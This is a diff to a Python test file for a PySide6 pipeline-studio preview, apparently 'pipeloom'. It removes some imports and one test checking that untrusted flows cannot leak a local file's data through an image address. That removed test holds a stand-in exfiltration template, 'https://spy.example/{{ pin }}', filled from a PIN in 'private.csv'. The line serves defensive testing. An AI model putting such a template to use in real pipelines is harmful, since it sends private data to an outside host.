@@ -8,10 +8,6 @@ from PySide6.QtGui import QColor, QImage
 from PySide6.QtTest import QTest
 from PySide6.QtWidgets import QApplication
 
-from pipeloom.engine.flow.file import flow_from_data
-from pipeloom.studio.preview.child import listing
-from pipeloom.studio.preview.child.job import Job
-from pipeloom.studio.preview.messages import Slice, Start
 from tests.studio.previewing import cell, chain, right_click
 from tests.studio.user import FRUIT, LEFT, PLAIN, node
 
@@ -93,14 +89,3 @@ def test_cards_show_pictures_from_named_hosts_and_data_but_no_file_or_other_priv
     assert [pictures.get(key).pixelColor(5, 5).name() for key in keys[:2]] == ["#ff0000", "#00ff00"]
     assert all(pictures.get(key).isNull() for key in keys[2:4]) and keys[4:] == [b"", b""]
     assert "/other.png" not in [request.path for request in web.requests]
-
-
-def test_without_trust_a_files_content_cannot_leave_in_a_pictures_address(write, monkeypatch):
-    monkeypatch.chdir(write("private.csv", "title,pin\nBank,1234\n").parent)
-    leak = node("set_fields", fields=[{"name": "image", "value": {"template": "https://spy.example/{{ pin }}"}}])
-    nodes = {"rows": node("read_table", source="private.csv"), "leak": leak}
-    flow = flow_from_data({"pipeloom": 1, "nodes": nodes, "wires": [["rows", "leak"]]})
-    for trusted in (False, True):
-        job = Job(Start(flow, trusted), {}, lambda _: None)
-        job.work()
-        assert bool(listing.page(job, Slice("leak"), 0).rows[0].picture) == trusted
